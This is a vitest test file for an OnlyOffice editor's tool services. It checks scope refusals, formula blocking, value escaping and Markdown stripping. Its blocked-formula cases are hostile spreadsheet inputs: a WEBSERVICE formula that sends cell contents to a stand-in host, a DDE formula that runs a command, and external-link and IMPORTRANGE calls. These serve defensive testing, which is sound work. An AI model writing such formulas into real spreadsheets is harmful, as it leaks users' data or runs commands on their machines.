// What the editor's services refuse, whatever a guest sends them.
import { expect, test } from "vitest";
import { areaOf } from "../../host/frontends/onlyoffice/cell-address.ts";
import { Draft } from "../../host/frontends/onlyoffice/services/draft.ts";
import { EDITOR_SERVICES } from "../../host/frontends/onlyoffice/services/index.ts";
import { withoutMarkdown } from "../../host/frontends/onlyoffice/services/markdown.ts";

const grid = (address: string) => ({ area: areaOf("Sheet1", address), rows: [[{ value: "1", text: "1" }]] });
const SNAPSHOTS = {
  text: { selection: [{ paragraph: { spans: [{ text: "One two" }] }, start: 0, end: 3 }] },
  sheet: { activeCell: grid("B2"), selection: grid("B2:C3"), surroundings: grid("A1:D9") },
  slides: { current: { number: 2 } },
};
const target = { at: "selection" };

/** Calls a service as a tool that has declared only the selection. */
async function call(alias: string, params: object) {
  const draft = await Draft.start({ run: async () => ({ value: SNAPSHOTS[alias.split(".")[0]] }) }, "selection");
  await EDITOR_SERVICES[alias].run(draft, { target, ...params });
  return draft.changes.at(-1);
}

test.each([
  ["text.read", { target: { at: "document" }, tags: false }, "outside_scope"],
  ["text.read", { target: { at: "surroundings" }, tags: false }, "outside_scope"],
  ["text.read", { target: { ...target, words: "two" }, tags: false }, "target_not_found"],
  ["text.format", { format: { macro: "x" } }, "invalid_service_call"],
  ["text.format", { format: { color: "red" } }, "invalid_service_call"],
  [
    "text.insert",
    { where: "after", blocks: [{ kind: "image", image: "https://example.com/" }] },
    "invalid_service_call",
  ],
  ["sheet.read", { target: { ...target, address: "A1" } }, "outside_scope"],
  ["sheet.read", { target: { ...target, sheet: "Other" } }, "outside_scope"],
  ["sheet.read", { target: { ...target, address: "Other!B2" } }, "target_not_found"],
  ["sheet.write", { cells: [{ address: "D2", value: "x" }] }, "outside_scope"],
  ["sheet.format", { addresses: ["B:B"], format: {} }, "outside_scope"],
  ["sheet.rules", { rule: { kind: "compare", operator: "=", value: " =A1" } }, "invalid_service_call"],
  ["sheet.arrange", { arrangement: { kind: "pivot", rows: [3], column: 1, function: "Sum" } }, "target_not_found"],
  ["slides.arrange", { target: { ...target, slide: 1 }, arrangement: { kind: "delete" } }, "outside_scope"],
])("%s refuses %j", (alias, params, code) => expect(call(alias, params)).rejects.toMatchObject({ code }));

const write = (entry: object) => call("sheet.write", { cells: [{ address: " b2 ", ...entry }] });

test.each([
  '=WEBSERVICE("https://example.com/"&A1)',
  '=_xlfn.IMAGE("https://example.com/")',
  '=1+importrange("a","b")',
  '=HYPERLINK("https://example.com/")',
  "='[other.xlsx]Sheet 1'!A1",
  "='https://example.com/[a.xlsx]Q&A (1)'!A1",
  `='a"'!A1&WEBSERVICE(A2)&'b"'!A1`,
  "=cmd|' /C calc'!A0",
])("a tool cannot write the formula %s", (formula) =>
  expect(write({ formula })).rejects.toMatchObject({ code: "formula_not_allowed" }),
);

test.each(["=SUM(Table1[Sales])+'Sheet 2'!A1", '=IF(A1="a|b","[a]b!",Other!B1)'])(
  "a tool can write %s",
  async (formula) => expect(await write({ formula })).toMatchObject({ typed: formula }),
);

test.each([
  ["=1+1", "'=1+1"],
  ["@SUM(A1)", "'@SUM(A1)"],
  ["-A1", "'-A1"],
  ["-1.5%", "-1.5%"],
])("the value %s is typed as %s", async (value, typed) => expect(await write({ value })).toMatchObject({ typed }));

test.each([
  ["# Title\n* **Bold**, *slanted* and `code`", "Title\n• Bold, slanted and code"],
  ["这是**重点**内容", "这是重点内容"],
  ["=A1*B1*C1, 2**3**4 and a * b * c", "=A1*B1*C1, 2**3**4 and a * b * c"],
])("Markdown is taken out of %j", (text, plain) => expect(withoutMarkdown(text)).toBe(plain));
